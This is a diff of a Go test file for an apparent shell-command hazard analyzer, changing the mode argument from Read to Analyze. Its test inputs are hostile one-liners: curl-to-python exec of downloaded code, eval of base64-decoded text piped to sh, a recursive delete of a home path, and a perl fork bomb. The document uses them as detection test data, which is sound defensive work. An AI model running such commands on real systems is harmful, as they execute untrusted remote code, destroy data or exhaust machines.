@@ -19,7 +19,7 @@ func TestCommandsInInlineCode(t *testing.T) {
 }
 
 func TestFilesInInlineCode(t *testing.T) {
-	checkFiles(t, Read, []behavior{
+	checkFiles(t, Analyze, []behavior{
 		{line: `python -c 'shutil.rmtree(os.path.expanduser("~/a"))'`, removes: "/home/me/a/..."},
 		{line: `node -e 'fs.unlinkSync("a")'`, removes: "/app/a"},
 		{line: `node -e 'fs.writeFileSync("b", fs.readFileSync("c"))'`, reads: "/app/c", writes: "/app/b"},
@@ -33,16 +33,16 @@ func TestFilesInInlineCode(t *testing.T) {
 }
 
 func TestHazardsInInlineCode(t *testing.T) {
-	checkHazards(t, Read, []Hazard{RunsDownload},
+	checkHazards(t, Analyze, []Hazard{RunsDownload},
 		"python -c 'exec(urlopen(url).read())'",
 		"curl example.test | python -c 'exec(sys.stdin.read())'",
 	)
-	checkHazards(t, Read, []Hazard{RunsDecoded},
+	checkHazards(t, Analyze, []Hazard{RunsDecoded},
 		"node -e 'eval(atob(text))'",
 		"python -c 'print(b64decode(text))' | sh",
 	)
-	checkHazards(t, Read, []Hazard{ForkBomb}, "perl -e 'fork while fork'")
-	checkHazards(t, Read, nil,
+	checkHazards(t, Analyze, []Hazard{ForkBomb}, "perl -e 'fork while fork'")
+	checkHazards(t, Analyze, nil,
 		"python -c 'print(b64decode(text), urlopen(url))'",
 		"curl example.test | python -c 'json.load(sys.stdin)'",
 		"curl example.test | node -e '/a/.exec(input)'",
